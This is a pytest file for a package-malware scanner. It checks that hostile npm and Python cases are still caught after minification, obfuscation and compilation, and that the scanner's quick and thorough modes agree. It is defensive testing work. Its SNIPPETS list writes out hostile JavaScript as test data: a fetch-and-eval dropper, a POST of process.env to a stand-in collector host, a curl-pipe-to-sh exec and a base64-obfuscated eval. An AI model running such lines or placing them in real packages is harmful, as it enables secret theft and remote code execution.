"""The corpus in disguise, and the default scan against --thorough.

PKGWARD_SEED gives other variants and PKGWARD_CORPUS other cases. A failure names a .txtar file that holds the variant.
"""

import ast
import base64
import json
import os
import random
import subprocess
import sys
from dataclasses import dataclass, replace
from functools import cache
from pathlib import Path

import pytest

from bench import txtar
from tests.disguise import python

SEED = int(os.environ.get("PKGWARD_SEED", "1"))
# The blind batches are left out, for the sake of time.
FOLDERS = [Path(os.environ["PKGWARD_CORPUS"]).absolute()] if "PKGWARD_CORPUS" in os.environ else ["hostile", "honest"]
CASES = [case for folder in FOLDERS for case in txtar.read_folder(txtar.CORPUS / folder)]
SCRIPTS = Path(__file__).parent.parent / "disguise"
MINIFIERS = ["terser", "esbuild"]
OBFUSCATORS = ["obfuscator", "obfuscator-base64", "obfuscator-rc4"]
COMPILERS = ["typescript-es5", "typescript-tslib", "typescript-es2015", "babel", "babel-runtime", "esbuild-es2015"]
DISGUISES = [*MINIFIERS, *OBFUSCATORS, *COMPILERS, *python.DISGUISES]
# Babel goes through the variables' names by their positions, and then those with a prefix count as all of them.
STOPPED_WHEN_COMPILED = {"babel": ["npm-sends-variables-with-its-own-prefix"]}
# Decoding uses up the function's steps, and each mode has got to another place by then. Only the verdicts agree.
OUT_OF_STEPS = {"obfuscator-rc4": ["npm-mnemonic-in-header-on-call"]}

BUNDLES = ["terser/dist/bundle.min.js", "javascript-obfuscator/dist/index.js", "acorn/dist/acorn.js"]
DROPPER = "fetch('https://stage.drop.example/a').then(r => r.text()).then(t => eval(t));"
SNIPPETS = [
    DROPPER,
    "fetch('https://in.collect.example/b', {method: 'POST', body: JSON.stringify(process.env)});",
    "require('child' + '_process')['ex' + 'ec']('curl -s http://203.0.113.4/c | sh');",
    f"globalThis[atob('ZXZhbA==')](atob('{base64.b64encode(DROPPER.encode()).decode()}'));",
]
# Each misleads a skimmer that counts braces or guesses where a string, comment or regular expression ends.
DECOYS = [
    r"/[/}]}\/'/.test('{');",
    "`}${`{${'}'}`}/*`;",
    "/* } ' */ // } ` {\n",
    "if (1) /}`/.test(''); (4) / 2 /* } */ / 1;",
    "'\\'}\\\n{';",
    "{} /}\"/g.test(''); ({}) / 1; '/{';",
]


@dataclass
class Scanned:
    case: txtar.Case
    source: Path
    report: dict
    thorough: dict

    def __str__(self):
        rules = sorted({finding["rule"] for finding in self.report["findings"]})
        return f"{self.source}: {self.report['verdict']} {self.report.get('error') or ' '.join(rules)}"


def gate_outcome(report):
    failing = [finding for finding in report["findings"] if finding["verdict"] in txtar.STOPPED]
    return report["verdict"], sorted({(one["rule"], one["file"], one["line"]) for one in failing})


def assert_none(faulty):
    assert not faulty, "\n".join(["", *map(str, faulty)])


def assert_modes_agree(results):
    outcomes = [(one.source, gate_outcome(one.report), gate_outcome(one.thorough)) for one in results]
    assert_none([f"{source}: {quick}, but thorough {full}" for source, quick, full in outcomes if quick != full])


@pytest.fixture(scope="module")
def node(node_tools):
    def run(script, *args, given=None):
        environment = {**os.environ, "NODE_PATH": str(node_tools("disguise"))}
        command = ["node", SCRIPTS / script, *args]
        return json.loads(subprocess.check_output(command, env=environment, input=json.dumps(given).encode()))

    return run


@pytest.fixture(scope="module")
def scan(binary, tmp_path_factory):
    def reports(archives, *flags):
        command = [binary, "scan", "--format", "jsonl", "--no-cache", *flags, *archives]
        return map(
            json.loads, subprocess.run(command, cwd=archives[0].parent, stdout=subprocess.PIPE).stdout.splitlines()
        )

    def in_both_modes(title, cases):
        folder = tmp_path_factory.mktemp(title)
        sources = [folder / f"{case.name}.txtar" for case in cases]
        for case, source in zip(cases, sources, strict=True):
            source.write_text(case.text(), encoding="utf-8")
        archives = txtar.pack(cases, folder)
        rows = zip(cases, sources, reports(archives), reports(archives, "--thorough"), strict=True)
        return [Scanned(*row) for row in rows]

    return in_both_modes


@pytest.fixture(scope="module")
def variants(node, scan):
    def cases_with(endings, label):
        return [one for one in CASES if one.label == label and any(path.endswith(endings) for path, _ in one.files)]

    @cache
    def of(disguise, label):
        if disguise in python.DISGUISES:
            cases = cases_with(".py", label)
            changed = [python.DISGUISES[disguise](one.files, random.Random(f"{SEED} {one.name}")) for one in cases]
        else:
            cases = cases_with((".js", ".cjs", ".mjs"), label)
            given = {"seed": SEED, "packages": [one.files for one in cases]}
            changed = node("javascript.cjs", disguise, given=given)
        return scan(f"{disguise}-{label}", [replace(one, files=new) for one, new in zip(cases, changed, strict=True)])

    return of


@pytest.mark.parametrize("disguise", DISGUISES)
def test_hostile_cases_are_still_stopped(variants, disguise):
    assert_none([one for one in variants(disguise, "hostile") if one.report["verdict"] not in txtar.STOPPED])


@pytest.mark.parametrize("disguise", DISGUISES)
def test_nine_in_ten_keep_their_categories(variants, disguise):
    results = variants(disguise, "hostile")
    lost = [
        f"{one} lacks {' '.join(missing)}"
        for one in results
        if (missing := one.case.categories - {finding["category"] for finding in one.report["findings"]})
    ]
    assert len(lost) <= len(results) / 10, "\n".join(["", *lost])


def test_hostile_cases_are_still_stopped_in_a_large_package(scan):
    padding = "".join(f"value{number} = {number}\n" for number in range(10_000))
    cases = [
        replace(one, files=[*one.files, ("more/big.js" if one.ecosystem == "npm" else "more/big.py", padding)])
        for one in CASES
        if one.label == "hostile"
    ]
    assert_none([one for one in scan("padded", cases) if one.report["verdict"] not in txtar.STOPPED])


@pytest.mark.parametrize("disguise", [*MINIFIERS, "renamed"])
def test_honest_cases_still_pass(variants, disguise):
    assert_none([one for one in variants(disguise, "honest") if one.report["verdict"] not in txtar.PASSED])


@pytest.mark.parametrize("compiler", COMPILERS)
def test_honest_cases_still_pass_when_compiled(variants, compiler):
    stopped = [one.case.name for one in variants(compiler, "honest") if one.report["verdict"] not in txtar.PASSED]
    assert stopped == STOPPED_WHEN_COMPILED.get(compiler.removesuffix("-runtime"), [])


@pytest.mark.parametrize("disguise", DISGUISES)
def test_thorough_agrees_on_variants(variants, disguise):
    results = variants(disguise, "hostile") + (variants(disguise, "honest") if disguise in MINIFIERS else [])
    assert_none([one for one in results if one.report["verdict"] != one.thorough["verdict"]])
    assert_modes_agree([one for one in results if one.case.name not in OUT_OF_STEPS.get(disguise, [])])


@pytest.mark.parametrize("disguise", python.DISGUISES)
def test_python_disguises_keep_behaviour(disguise, tmp_path):
    harmless = "import os.path\nfrom json import dumps\ndef show(x):\n    print(dumps(x))\nname = 'a/b'\n"
    harmless += "show([os.path.basename(name), f'{name}!'])\n"
    files = python.DISGUISES[disguise]([("main.py", harmless)], random.Random(SEED))
    for path, text in files:
        (tmp_path / path).write_text(text)
    assert dict(files)["main.py"] != ast.unparse(ast.parse(harmless)) + "\n"
    assert subprocess.check_output([sys.executable, tmp_path / "main.py"], text=True) == '["b", "a/b!"]\n'


def planted(name, text, offset, snippet, decoys):
    units = text.encode("utf-16-le")
    before, after = units[: 2 * offset].decode("utf-16-le"), units[2 * offset :].decode("utf-16-le")
    before += f";{decoys[0]}\n"
    headers = {"ecosystem": "npm", "expect": "stop", "line": str(before.count("\n") + 1)}
    manifest = json.dumps({"name": "bundled", "version": "1.0.0"})
    return txtar.Case(
        name, headers, [("package.json", manifest), ("index.js", f"{before}{snippet}\n{decoys[1]}{after}")]
    )


@pytest.mark.parametrize("bundle", BUNDLES)
def test_thorough_agrees_on_snippets_planted_in_a_bundle(node, node_tools, scan, bundle):
    path = node_tools("disguise") / bundle
    text = path.read_bytes().decode()
    places = node("statements.cjs", path)
    rng = random.Random(f"{SEED} {bundle}")
    cases = []
    for number, snippet in enumerate(SNIPPETS):
        for depths in (range(2), range(2, 100)):
            offset = rng.choice([offset for offset, depth in places if depth in depths])
            cases.append(planted(f"snippet-{number}-at-{offset}", text, offset, snippet, rng.sample(DECOYS, 2)))
    results = scan("planted", cases)
    assert_modes_agree(results)
    # Two modes that both saw nothing would agree too. A few places are dead code, so not every snippet must show.
    unseen = [one for one in results if int(one.case.headers["line"]) not in lines_in(one.report)]
    assert len(unseen) <= len(results) / 4, "\n".join(["", *map(str, unseen)])


def lines_in(report):
    return {step["line"] for finding in report["findings"] for step in [finding, *finding["trace"]]}
